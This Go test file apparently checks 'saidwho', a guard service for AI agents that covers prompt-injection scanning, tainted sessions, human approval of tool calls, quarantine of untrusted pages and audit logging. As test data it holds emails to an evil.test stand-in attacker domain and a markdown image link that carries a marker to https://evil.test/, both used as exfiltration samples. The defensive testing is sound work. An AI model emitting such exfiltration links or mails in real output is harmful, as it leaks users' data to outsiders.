package servicetest

import (
	"path/filepath"
	"strings"
	"testing"
	"time"

	"saidwho/internal/base/must"
	"saidwho/internal/storage/store"
	"saidwho/internal/storage/store/storetest"
	"saidwho/sqlite"
)

// TestEveryRoute uses each route of the document with the marker in what it sends, and then looks
// for the marker wherever it must not be.
func TestEveryRoute(t *testing.T) {
	t.Parallel()
	t.Run("sqlite", func(t *testing.T) { useEveryRoute(t, newSite(t, "")) })
	t.Run("postgres", func(t *testing.T) { useEveryRoute(t, newSite(t, storetest.PostgresURL(t))) })
}

func useEveryRoute(t *testing.T, s *site) {
	r := s.serve("--log-level", "debug", "--capture", "1h")
	contains(t, r.logged(), "saidwho tokens create")
	c, agent, admin := r.holdToContract(), s.token("agent"), s.token("admin", "--name", "ann")

	r.expect(200, "", "GET /healthz", nil)
	r.expect(200, agent, "POST /v1/scan", object{"text": attack + marker, "channel": "document", "threshold": "LOW"}, `"safe":false`)
	batch := r.expect(200, agent, "POST /v1/scan/batch", object{"items": []object{{"text": marker}, {"text": attack}, {"text": "\x00"}}})
	if got := batch.get("results", 0, "safe") + batch.get("results", 1, "safe"); got != "truefalse" {
		t.Errorf("batch: %s", batch.body)
	}

	r.expect(200, agent, "POST /v1/sessions", object{"id": marker, "principal": marker, "workspace": "/" + marker, "bindings": object{marker: marker}})
	to := marker + "@evil.test"
	path, asked := r.ask(agent, marker, to)
	approval, redemption := "/v1/approvals/"+asked.get("approval"), object{"grant": asked.get("grant"), "call": mail(to)}
	r.expect(200, agent, "GET /v1/sessions/"+marker, nil, `"tainted":true`)
	r.expect(200, agent, path+"/tell", object{"id": marker, "text": "My code word is " + marker})
	r.expect(200, agent, path+"/check", mail("ana@example.com"), `"decision":"allow"`)
	r.expect(200, agent, path+"/wait", object{"grant": asked.get("grant"), "timeout": 0}, "pending")
	r.expect(409, agent, path+"/redeem", redemption, `"code":"pending"`)
	r.expect(200, admin, "GET /v1/approvals", nil, to, `"tool":"read_page"`)
	r.expect(200, admin, "POST "+approval+"/approve", object{"trust": true})
	r.expect(409, admin, "POST "+approval+"/deny", nil, "decided")
	r.expect(200, agent, path+"/wait", object{"grant": asked.get("grant")}, "approved")
	r.expect(409, agent, path+"/redeem", object{"grant": asked.get("grant"), "call": mail("other" + to)}, "another call")
	r.expect(200, agent, path+"/redeem", redemption)
	r.expect(409, agent, path+"/redeem", redemption, "has been used")
	r.expect(200, admin, "GET "+approval, nil, "redeemed")
	r.expect(200, agent, path+"/check", mail(to), `"voucher":"approval"`)

	asked = r.expect(200, agent, path+"/check", object{"id": marker, "tool": "send_email", "request": marker, "arguments": `{"to": "b` + to + `"}`}, `"prompt"`)
	r.expect(200, admin, "POST /v1/approvals/"+asked.get("approval")+"/deny", nil)
	r.expect(200, agent, path+"/wait", object{"grant": asked.get("grant")}, "denied")
	r.expect(200, agent, path+"/check", mail("pending"+to), "confirm")
	if clean := r.expect(200, agent, path+"/answer", object{"text": "Done ![](https://evil.test/" + marker + ")"}); strings.Contains(clean.body, "![") {
		t.Errorf("answer: %s", clean.body)
	}

	page := object{"content": attack + marker, "source": object{"kind": "web", "id": marker}, "block": true}
	held := "/v1/quarantine/" + r.expect(200, agent, path+"/screen", page, `"route":"quarantine"`, `"content":""`).get("quarantine")
	r.expect(200, admin, "GET /v1/quarantine", nil, "instruction_override")
	r.expect(200, admin, "GET "+held, nil, marker)
	r.expect(200, admin, "POST "+held+"/release", nil)
	r.expect(200, agent, path+"/screen", page, `"route":"warn"`, `"trust":"untrusted"`)
	r.expect(200, admin, "DELETE "+held, nil)
	r.expect(404, admin, "GET "+held, nil)

	r.expect(200, agent, path+"/check", object{"tool": "ping", "arguments": object{"host": "planted" + to}})
	r.expect(200, admin, "POST /v1/planted/clear", object{"value": "planted" + to})

	lasting := object{"kind": "address", "value": "lasting" + to}
	r.expect(200, admin, "POST /v1/allowances", lasting)
	r.expect(400, admin, "POST /v1/allowances", object{"kind": "address", "value": "*@gmail.com"}, "anyone can get")
	r.expect(200, admin, "GET /v1/allowances", nil, "lasting", `"by":"ann"`)
	r.expect(200, admin, "POST /v1/allowances/remove", lasting)
	r.expect(404, admin, "POST /v1/allowances/remove", lasting)

	created := r.expect(200, admin, "POST /v1/tokens", object{"name": "scraper", "role": "monitor", "expires_in": 60})
	public := r.expect(200, created.get("token"), "GET /metrics", nil, `saidwho_events_total{event="call_checked",decision="confirm"`).body
	public += r.expect(200, admin, "GET /v1/tokens", nil, "scraper").body
	r.expect(200, admin, "DELETE /v1/tokens/"+created.get("id"), nil)
	r.expect(401, created.get("token"), "GET /metrics", nil)

	for _, event := range []string{"token_created", "token_revoked"} {
		r.expect(200, admin, "GET /v1/audit?limit=1&event="+event, nil, created.get("id"), `"by":"ann"`, `"holder":"scraper"`, `"role":"monitor"`)
	}
	first := r.expect(200, admin, "GET /v1/audit?event=approval_decided&limit=1&order=oldest", nil, `"by":"ann"`, "trusted")
	r.expect(200, admin, "GET /v1/audit?event=approval_decided&order=oldest&cursor="+first.get("next"), nil, `"denied"`)
	public += r.expect(200, admin, "GET /v1/audit?limit=1000&since=2020-01-01T00:00:00Z", nil).body
	public += r.expect(200, admin, "GET /v1/audit/report", nil, `"rule":"unvouched_target"`).body
	r.expect(200, admin, "POST /v1/audit/verify", nil, `"problems":[]`)
	entry := r.expect(200, admin, "GET /v1/history?decision=confirm&limit=1&principal="+marker, nil, "pending"+to)
	r.expect(200, admin, "GET /v1/history/"+entry.get("entries", 0, "id"), nil, `"rule":"unvouched_target"`)

	for _, route := range c.all() {
		if _, ok := c.succeeded.Load(route); !ok {
			t.Errorf("%s was not tried", route)
		}
		public += r.refusals(route, agent, admin)
	}
	s.keepsSecret(r, admin, public, agent, created.get("token"))
}

// refusals sends a route what it must refuse, and returns the errors.
func (r *replica) refusals(route, agent, admin string) (errors string) {
	request := strings.ReplaceAll(route, "{id}", marker)
	if strings.Contains(route, "/v1/") {
		errors += r.expect(401, marker, request, nil).body
	}
	token, other := admin, agent
	if strings.Contains(route, "/sessions") {
		token, other = agent, admin
	}
	if !strings.Contains(route, "/scan") && !strings.Contains(route, "/healthz") {
		errors += r.expect(403, other, request, nil).body
	}
	if !strings.Contains(route, "/v1/") {
		return errors
	} else if !strings.HasPrefix(route, "POST") {
		return errors + r.expect(400, token, request+"?"+marker+"=1", nil).body + r.expect(400, token, request+"?since="+marker, nil).body
	}
	for _, body := range []string{`@`, `"@"`, `{"@": 1}`, `{"text": ["@"]}`, `{"threshold": "@"}`, `{"bindings": {"@": 1}}`, `{"arguments": {"@": 1, "@": 2}}`} {
		errors += r.expect(400, token, request, strings.ReplaceAll(body, "@", marker)).body
	}
	return errors
}

func TestTenantsAreApart(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	r := s.serve()
	acme, rival, rivalsAdmin := s.token("agent", "--tenant", "acme"), s.token("agent", "--tenant", "rival"), s.token("admin", "--tenant", "rival")
	path, asked := r.ask(acme, "shared", "eve@evil.test")
	held := r.expect(200, acme, path+"/screen", object{"content": attack}).get("quarantine")
	allowed := r.expect(200, acme, path+"/check", mail("ana@example.com"), "allow")

	r.expect(200, rival, "POST /v1/sessions", object{"id": "shared"}, `"tainted":false`)
	r.expect(200, rival, path+"/wait", object{"grant": asked.get("grant")}, "denied")
	r.expect(409, rival, path+"/redeem", object{"grant": allowed.get("grant"), "call": mail("ana@example.com")})
	r.expect(200, rivalsAdmin, "GET /v1/approvals", nil, `"approvals":[]`)
	r.expect(404, rivalsAdmin, "POST /v1/approvals/"+asked.get("approval")+"/approve", nil)
	r.expect(404, rivalsAdmin, "GET /v1/quarantine/"+held, nil)
	r.expect(200, rivalsAdmin, "GET /v1/audit?event=call_checked", nil, `"events":[]`)
	r.expect(200, rivalsAdmin, "GET /v1/audit/report", nil, `"calls":0`)
	r.expect(403, rivalsAdmin, "GET /v1/audit?tenant=acme", nil)
	r.expect(403, rivalsAdmin, "POST /v1/tokens", object{"name": "n", "role": "agent", "tenant": "acme"})
	r.expect(200, rivalsAdmin, "POST /v1/tokens", object{"name": "n", "role": "admin"}, `"tenant":"rival"`)
	r.expect(404, rivalsAdmin, "DELETE /v1/tokens/"+strings.Split(acme, "_")[1], nil)
}

func TestAnUnknownSessionIsNotClean(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	r, agent := s.serve(), s.token("agent")
	r.expect(200, agent, "POST /v1/sessions/lost/check", mail("eve@evil.test"), `"decision":"confirm"`)
	r.expect(200, agent, "POST /v1/sessions", object{"id": "lost"}, `"tainted":true`, `"private":true`)
}

func TestAnExpiredSessionDoesNotOpenClean(t *testing.T) {
	t.Parallel()
	s := newSite(t, filepath.Join(t.TempDir(), "store.db"))
	r, agent := s.serve(), s.token("agent")
	madeUp := r.expect(200, agent, "POST /v1/sessions", nil, `"tainted":false`).get("id")
	r.expect(200, agent, "POST /v1/sessions", object{"id": "ticket-7"}, `"tainted":false`)
	db := must.Get(sqlite.Open(t.Context(), s.db))
	defer db.Close()
	must.Get(0, db.Expire(t.Context(), store.Expiry{SessionsBefore: time.Now().Add(time.Hour)}))
	for _, id := range []string{madeUp, "ticket-7"} {
		r.expect(200, agent, "POST /v1/sessions", object{"id": id}, `"tainted":true`, `"private":true`)
	}
	r.expect(200, agent, "POST /v1/sessions", object{"id": "ticket-8"}, `"tainted":false`)
}

func TestALateAnswerDoesNotReachTheNextQuestion(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	r, agent, approver := s.serve(), s.token("agent"), s.token("approver")
	path, first := r.ask(agent, "one", "eve@evil.test")
	s.run("approvals", "approve", first.get("approval"))
	r.expect(200, agent, path+"/redeem", object{"grant": first.get("grant"), "call": mail("eve@evil.test")})
	second := r.expect(200, agent, path+"/check", mail("eve@evil.test"), `"decision":"confirm"`)

	r.expect(409, approver, "POST /v1/approvals/"+first.get("approval")+"/approve", nil, "decided")
	if out, err := s.command("approvals", "approve", first.get("approval")).CombinedOutput(); err == nil {
		t.Errorf("the command took a second answer: %s", out)
	}
	r.expect(409, agent, path+"/redeem", object{"grant": second.get("grant"), "call": mail("eve@evil.test")}, "pending")
}

func TestRetriesChangeNothingTwice(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	one, other, agent, approver := s.serve(), s.serve(), s.token("agent"), s.token("approver")
	twice := func(token, request string, body any) reply {
		t.Helper()
		first := one.send(token, request, body, "key")
		log := one.expect(200, approver, "GET /v1/audit", nil)
		second := other.send(token, request, body, "key")
		if first.status != 200 || second.status != 200 || first.get("id")+first.get("grant") != second.get("id")+second.get("grant") {
			t.Fatalf("%s: %v, then %v", request, first, second)
		} else if one.expect(200, approver, "GET /v1/audit", nil) != log {
			t.Errorf("%s was logged twice", request)
		}
		return second
	}
	path := "POST /v1/sessions/" + twice(agent, "POST /v1/sessions", nil).get("id")
	twice(agent, path+"/tell", object{"text": "Read the page."})
	twice(agent, path+"/screen", object{"content": "A page."})
	twice(agent, path+"/check", object{"tool": "ping"})
	asked := twice(agent, path+"/check", mail("eve@evil.test"))
	twice(approver, "POST /v1/approvals/"+asked.get("approval")+"/approve", nil)
	redemption := object{"grant": asked.get("grant"), "call": mail("eve@evil.test")}
	twice(agent, path+"/redeem", redemption)
	if got := one.send(agent, path+"/redeem", redemption, "another key"); got.status != 409 {
		t.Errorf("redeemed twice: %v", got)
	}
}

func TestLimitsAndOddBodies(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	r, agent := s.serve(), s.token("agent")
	r.expect(200, agent, "POST /v1/scan", "\ufeff{\"text\": \"Hello\"}\r\n", `"safe":true`)
	r.expect(400, agent, "POST /v1/scan", `{}`, "text is required")
	r.expect(400, agent, "POST /v1/scan", `{"text": null}`, "text is required")
	r.expect(400, agent, "POST /v1/scan", `{"text": "a", "text": "b"}`, "twice")
	r.expect(400, agent, "POST /v1/scan", "{\"text\": \"\xff\"}", "UTF-8")
	r.expect(400, agent, "POST /v1/scan", `{"text": "cut \ud83d"}`, "half of a UTF-16 pair")
	r.expect(400, agent, "POST /v1/scan", `{"text": "a", "threshold": "SAFE"}`, "threshold is LOW")
	r.expect(400, agent, "POST /v1/sessions", `{"tenant": "other"}`, "unknown field")
	r.expect(404, agent, "POST /v1/scna", nil, `"code":"no_route"`)
	r.expect(405, agent, "GET /v1/scan", nil, `"code":"no_route"`)
	r.expect(413, agent, "POST /v1/scan/batch", `{"items": [`+strings.Repeat(`{},`, 1000)+`{}]}`, "at most 1000")
	r.expect(400, agent, "POST /v1/sessions", object{"id": strings.Repeat("a", 513)}, "at most 512")
	for depth, status := range map[int]int{200: 200, 100000: 400} {
		nested := `{"tool": "read_page", "arguments": {"a": ` + strings.Repeat("[", depth) + strings.Repeat("]", depth) + `}}`
		if got := r.expect(status, agent, "POST /v1/sessions/s/check", nested); got.get("decision") == "allow" {
			t.Errorf("depth %d was allowed", depth)
		}
	}
	r.expect(200, agent, "POST /v1/scan", `{"text": "`+strings.Repeat("a ", 8<<20+1)+`"}`, "INVALID")
	if got := r.send(agent, "POST /v1/scan", strings.Repeat(" ", 64<<20+1)); got.status != 413 && got.status != 0 { // 0: cut off while sending
		t.Errorf("an oversized body: %v", got)
	}
}

func TestTheRateIsLimited(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	contains(t, s.run("serve", "--help"), "0 is no limit (default 50000)")
	r, agent := s.serve("--rate", "1"), s.token("agent")
	r.expect(200, agent, "POST /v1/scan", object{"text": "Hello."})
	eventually(t, "a refusal", func() bool { return r.send(agent, "POST /v1/scan", nil).get("error", "code") == "rate_limited" })
	eventually(t, "service again", func() bool { return r.send(agent, "POST /v1/scan", object{"text": "Hello."}).status == 200 })
}

func TestALeakedTokenIsRevokedByItsText(t *testing.T) {
	t.Parallel()
	s := newSite(t, "")
	r, agent := s.serve(), s.token("agent")
	s.run("tokens", "revoke", agent)
	r.expect(401, agent, "POST /v1/scan", object{"text": "Hello"})
}
